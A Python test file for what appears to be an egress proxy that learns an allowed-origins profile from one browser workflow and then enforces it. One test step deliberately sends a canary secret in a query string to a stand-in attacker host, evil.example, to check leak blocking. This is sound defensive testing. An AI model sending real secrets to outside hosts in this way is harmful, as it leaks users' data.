"""A workflow runs once unenforced, and then again under the profile that was learned from it."""

import yaml

from tests.support import Response, eventually, reason, run_outgate
from tests.support.har import command

PAGE = """<img src="{cdn}/logo.png"><a download href="/bill">Bill</a><script>
const socket = new WebSocket("{chat}");
socket.onopen = () => socket.send("hello");
window.done = Promise.all([
    new Promise((resolve, reject) => {{ socket.onmessage = resolve; socket.onerror = reject }}),
    fetch("{api}/basket", {{method: "POST", body: "boots", mode: "no-cors"}}),
]).then(() => true);
</script>"""


def test_the_workflow_passes_under_the_learned_profile_and_nothing_else_does(serve, chromium, lab):
    shop, cdn, api, chat, evil = (
        lab.site(f"{name}.example") for name in ("shop", "cdn", "api", "chat", "evil")
    )
    private = lab.site("router.example", granted=False)
    shop.route("/", PAGE.format(cdn=cdn.origin, api=api.origin, chat=chat.ws_url()))
    shop.route("/bill", Response("boots,40", content_type="text/csv"))
    proxy = serve()
    browser = chromium(proxy)

    def work(task):
        page = task.page(browser)
        page.goto(shop.url("/"))
        assert page.evaluate("done")
        with page.expect_download() as download:
            page.click("a")
        assert download.value.path().read_text() == "boots,40"

    canary = "vq7zkw3mxr9jtb5hpd2n"
    trial = proxy.task(enforce=False, on_leak="block", canaries=[{"name": "decoy", "value": canary}])
    work(trial)
    trial.post(shop.url("/pay"), data={"card": "4242424242424242"})
    assert trial.event(path="/pay")["also"] == ["needs_human"]
    trial.get(evil.url(f"/?{canary}"))
    trial.get(private.url("/"))
    last = trial.event(reason="private_address")
    eventually(lambda: last["id"] in proxy.stdout)

    environment = {"OUTGATE_ADMIN_TOKEN": proxy.admin_token, "OUTGATE_ADMIN_URL": proxy.admin_url}
    text = run_outgate("learn", "--task", trial.id, env=environment).stdout
    # Only the API also shows the task's own keys.
    from_events = text.replace("    on_leak: block\n", "")
    assert command("learn", stdin=proxy.stdout).stdout == from_events
    assert command("learn", "--task", trial.id, proxy.state_dir).stdout == from_events
    policy = yaml.safe_load(text)
    assert policy["profiles"]["learned"] == {
        "origins": [api.origin, chat.origin, shop.origin],
        "assets": [cdn.origin],
        "downloads": [shop.origin],
        "on_leak": "block",
    }
    assert evil.origin in text and private.origin in text and canary not in text

    proxy.set_policy(policy)
    task = proxy.task(profile="learned")
    work(task)
    assert {event["decision"] for event in task.events()} == {"allow"}
    assert cdn.paths == ["/logo.png"] * 2 and api.paths == ["/basket"] * 2
    assert reason(task.get(evil.url("/"))) == "origin_not_allowed" and not evil.connections
